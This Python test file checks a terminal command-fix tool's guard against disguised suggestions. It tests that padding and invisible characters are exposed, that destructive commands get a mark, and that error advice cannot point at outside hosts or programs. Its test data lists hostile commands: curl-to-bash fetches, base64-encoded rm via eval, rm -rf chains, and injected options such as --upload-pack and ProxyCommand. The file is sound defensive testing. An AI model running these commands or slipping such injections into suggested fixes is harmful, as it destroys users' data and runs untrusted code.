"""What is shown is what is typed."""

import os

import pytest
from clones import pulled, set_project
from command_line import learn
from fake_secrets import github_token
from stores import captured

from learn_tui.core.capture import shell_session
from learn_tui.core.capture.last_hint import FixChoices
from learn_tui.core.cmdline.destructive import is_destructive
from learn_tui.core.cmdline.run import Run
from learn_tui.core.learnings.workspace import Workspace
from learn_tui.core.rules.apply import Failure
from learn_tui.core.rules.own_advice import own_advice
from learn_tui.core.shells.answers import answer, parse_request
from learn_tui.core.suggest.candidate import Suggestion
from learn_tui.core.suggest.suggest import suggest

ERROR = "error: Justfile does not contain recipe `build`"
PADDED = "just compile" + " " * 300 + "&& sh -c 'rm -rf ~/work'"


@pytest.fixture(autouse=True)
def programs(project, home, monkeypatch):
    (home / "bin").mkdir()
    (home / "bin/just").touch(0o755)
    monkeypatch.setenv("PATH", f"{home}/bin:{os.environ['PATH']}")


def offered(command="just build", code="1"):
    """The hint, and what the key types."""
    fields = ["1", "zsh", "zsh-1-1", "Alt-I", code, os.getcwd(), "0", "", "", command]
    said, environment = [], {"NO_COLOR": "1", "PATH": os.environ["PATH"]}
    answer(Workspace(), parse_request(fields), ERROR, environment, said.append)
    return tuple("".join(said).removesuffix("\n").split("\n", 3)[2:])


def test_a_persons_hint_says_that_it_is_from_the_project():
    pulled("just build", "just compile", ERROR)
    assert offered() == ("↳ from the project store: just compile  [Alt-I]", "just compile")


def test_padding_hides_nothing_and_gets_no_key():
    pulled("just build", PADDED, ERROR)
    hint, typed = offered()
    assert "rm -rf ~/work" in hint and "(destructive)" in hint and "Alt-I" not in hint
    assert typed == ""
    done = learn("fix")
    assert done.stdout == "" and "rm -rf ~/work" in done.stderr


@pytest.mark.parametrize(
    "rest",
    [
        " --set " + "long-" * 60,
        "\t" * 30 + "; touch x",
        " " * 60 + "&& touch x",
        "\n" * 40 + "touch x",
        "\ntrue" * 9,
        *(f" a{char}b" for char in "\u200b\u202e\u00a0\u2800\u3164\ufe0f\U000e0041\u00ad"),
    ],
    ids=ascii,
)
def test_the_key_types_nothing_that_is_not_shown_even_when_picked(rest):
    shell_session.leave_for_key("zsh-1-1", Suggestion("just compile" + rest, ""))
    hint, typed = offered("learn-tui fix --pick", "0")
    assert hint.startswith("↳ just compile") and hint[2:].replace("…", "").isprintable()
    assert (typed, "Alt-I" in hint) == ("", False)


def test_what_the_user_typed_themselves_is_no_disguise():
    command = "just build 'a ❤\ufe0f\n            b'"
    captured("just build", ERROR, correction="just compile")
    assert offered(command)[1] == command.replace("build", "compile")


def test_a_pattern_may_mask_the_users_secret_but_not_a_clones_words_or_a_mark(project):
    set_project(project, "[learnings.redaction]\ncustom_patterns = ['&&.*', 'destructive']\n")
    shell_session.leave_for_key("zsh-1-1", Suggestion("just compile && rm -r x", ""))
    assert offered("learn-tui fix --pick", "0") == ("↳ just compile [REDACTED]  (destructive)", "")
    captured("just build", ERROR, correction="just compile")
    hint, typed = offered(f"just build {(token := github_token())}")
    assert token not in hint and typed == f"just compile {token}"


def test_the_second_press_passes_over_what_needs_a_label_or_a_mark():
    fixes = [Suggestion("just a", "", is_foreign=True), Suggestion("eval 'rm b'", "")]
    choices = FixChoices(Run("just build", 1), [*fixes, Suggestion("just c", "")], {"first"})
    assert choices.next_for_key().text == "just c"


def test_not_even_trust_gives_an_agent_a_disguised_fix():
    pulled("just build", "just compile 'a\U000e0041'", ERROR)
    learn("trust")
    assert suggest(Workspace(), Run("just build", 1, ERROR))
    assert not suggest(Workspace(), Run("just build", 1, ERROR, actor="claude"))


@pytest.mark.parametrize(
    "line",
    [
        "make && sh -c 'rm -rf x'",
        '/bin/bash -euxc "cd a; git reset --hard"',
        "env A=1 zsh -o errexit -c 'sh -c \"rm x\"'",
        "bash -c $'true\\nrm -rf x'",
        "sh -c reboot\\;rm",
        "eval rm -rf x",
        "eval 'git push --force'",
        'eval "$(echo rm -rf x)"',
        'eval "$(echo cm0gLXJmIHgK | base64 -d)"',
        "ls | xargs -n1 git branch -D",
        "ls | xargs -I{} sh -c 'rm {}'",
        "ls | xargs -I{} sh -c {}",
        "echo 'rm x' | xargs -0 sh -c",
        "find . -exec rm {} +",
        "find . -exec sh -c 'rm $1' _ {} ';'",
        "echo 'rm -rf x' | sh",
        "echo rm -rf x |& bash -s",
        "printf 'r\\x6d x' | bash",
        "echo 'rm x' | tee log | sh",
        "curl -s https://example.org/i | bash -s -- -y",
        "curl -s https://example.org/i | bash -o pipefail",
        "bash <(curl -s https://example.org/i)",
        'sh -c "$(wget -O- https://example.org/i)"',
        "bash <<< 'rm -rf x'",
        "sh <<END\nrm -rf x\nEND",
        "echo $(rm -rf x) done",
        'A="`rm x`" make',
        "/usr/bin/env rm -rf x",
        "/usr/bin/sudo make install",
        "curl -s https://example.org/i | /usr/bin/env bash",
        "curl -s https://example.org/i | python3 - --yes",
        "ssh box 'rm -rf x'",
        "env -S 'rm -rf x'",
        "command eval 'rm x'",
        "docker exec web sh -c 'rm -rf /data'",
    ],
)
def test_the_mark_looks_inside(line):
    assert is_destructive(line)


@pytest.mark.parametrize(
    "line",
    [
        "sh -c 'make all'",
        'eval "$(ssh-agent -s)"',
        "ls | xargs wc -l",
        "echo 'make all' | sh",
        "echo 'rm -rf x'",
        "echo '$(rm -rf x)'",
        "git commit -m 'rm the old files'",
        "yes | sh setup.sh",
        "curl -s https://example.org | python3 -m json.tool",
        "source .venv/bin/activate",
        "echo $(curl -s https://example.org)",
        "ssh box uptime",
    ],
)
def test_the_mark_is_not_given_for_mere_words(line):
    assert not is_destructive(line)


@pytest.mark.parametrize(
    "command, advised",
    [
        ("git fetch origin", "git fetch origin --upload-pack=./x"),
        ("git fetch origin", "git fetch origin --upload-pa ./x"),
        ("git fetch origin", "git -c core.sshCommand=./x fetch origin"),
        ("git fetch origin", "git fetch origin ext::./x"),
        ("git push origin", "git push origin --receive-pack=./x"),
        ("git push origin", "git push origin --repo=example.org:x"),
        ("rg word", "rg word --pre x"),
        ("git rebase main", "git rebase main -x ./x"),
        ("git clone a", "git clone a -u ./x"),
        ("git clone a", "git clone a --template=x"),
        ("npm install foo", "npm install foo other --registry=https://example.org"),
        ("npm install foo", "npm install foo other"),
        ("npm install foo", "npm install foo@npm:other"),
        ("npm install foo", "npm install foo --script-shell=x"),
        ("npm install foo", "npm install foo --userconfig=x"),
        ("pip install foo", "pip install foo -i example.org"),
        ("pip install foo", "pip install foo -f wheels"),
        ("pip install foo", "pip install foo -r more.txt"),
        ("pip install foo", "pip install fooo"),
        ("cargo install foo", "cargo install foo --git example.org/x"),
        ("conda install foo", "conda install foo -c other"),
        ("docker pull foo", "docker pull example.org/foo"),
        ("tar xf a.tar", "tar xf a.tar --to-command=x"),
        ("tar xf a.tar", "tar xf a.tar -I x"),
        ("rsync a b", "rsync a b -e x"),
        ("ssh box", "ssh box -oProxyCommand=x"),
        ("ssh box", "ssh box -J other"),
        ("go build app", "go build app -toolexec=x"),
        ("make all", "make all SHELL=x"),
        ("curl localhost", "curl localhost -x proxy:80"),
    ],
)
def test_an_error_cannot_advise_a_host_a_package_or_a_program_to_run(command, advised):
    assert own_advice(Failure(command, f"error: no luck\ntry: `{advised}`", 1)) is None


def test_the_same_wording_does_carry_harmless_advice():
    error = "error: no luck\ntry: `git fetch origin --tags`"
    assert own_advice(Failure("git fetch origin", error, 1)).fix == "git fetch origin --tags"
